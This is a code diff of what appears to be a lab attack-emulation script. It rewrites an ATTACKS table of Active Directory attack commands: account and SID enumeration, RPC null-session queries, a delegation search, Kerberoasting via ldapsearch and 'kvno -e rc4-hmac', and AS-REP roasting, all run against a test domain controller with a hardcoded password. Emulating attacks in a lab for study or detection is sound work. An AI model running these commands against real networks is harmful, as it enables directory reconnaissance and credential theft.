@@ -11,6 +11,7 @@ INTRUDER = "ws5"
 _DC, _FILES, _DC_ADDRESS = f"dc1.{DOMAIN}", f"files.{DOMAIN}", ADDRESSES["dc1"]
 _TICKET = "-N --use-krb5-ccache=/run/tickets"
 _SEARCH = f"ldapsearch -Q -LLL -N -Y GSSAPI -O maxssf=1 -H ldap://{_DC}"
+_SIMPLE_SEARCH = f"ldapsearch -x -H ldap://{_DC} -D eli@{DOMAIN} -w {PASSWORD} -b {BASE}"
 _SSH = "ssh -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null"
 _LOGIN = f"sshpass -p {PASSWORD} {_SSH}"
 _IMPACKET = "/usr/bin/python3 /usr/share/doc/python3-impacket/examples"
@@ -107,17 +108,17 @@ ATTACKS = {
     "list-accounts": ("discovery", f"{_IMPACKET}/samrdump.py {_USER}@{_DC}"),
     "cycle-sids": ("discovery", f"{_IMPACKET}/lookupsid.py {_USER}@{_DC} 12000"),
     "dump-endpoints": ("discovery", f"{_IMPACKET}/rpcdump.py {_DC}"),
-    "find-delegation": ("discovery", f"{_IMPACKET}/findDelegation.py {_USER}"),
+    "find-delegation": ("discovery", f"{_SIMPLE_SEARCH} 'msDS-AllowedToDelegateTo=*'"),
     "list-directory": (
         "discovery",
         _each(
             ["user", "group", "computer", "trustedDomain"],
-            f"ldapsearch -x -H ldap://{_DC} -D eli@{DOMAIN} -w {PASSWORD} -b {BASE} objectClass=$it",
+            f"{_SIMPLE_SEARCH} objectClass=$it",
         ),
     ),
     "null-session": (
         "discovery",
-        f"rpcclient -N -U '' {_DC} -c 'enumdomusers; enumdomgroups; querydispinfo; netshareenum'",
+        f"rpcclient -U % {_DC} -c 'enumdomusers; enumdomgroups; querydispinfo; netshareenum'",
     ),
     "find-sessions": (
         "discovery",
@@ -126,7 +127,11 @@ ATTACKS = {
             f"rpcclient -U eli%{PASSWORD} $it -c 'netsessenum; wkssvc_enumerateusers'",
         ),
     ),
-    "kerberoast": ("credential_attack", f"{_IMPACKET}/GetUserSPNs.py -request {_USER}"),
+    "kerberoast": (
+        "credential_attack",
+        f"{_SIMPLE_SEARCH} 'servicePrincipalName=*'\n{_kinit('eli')}\n"
+        f"kvno -e rc4-hmac {' '.join(SERVICES.values())}",
+    ),
     "asrep-roast": (
         "credential_attack",
         f"{_each(STAFF[4:8], 'echo $it')} > names\n"
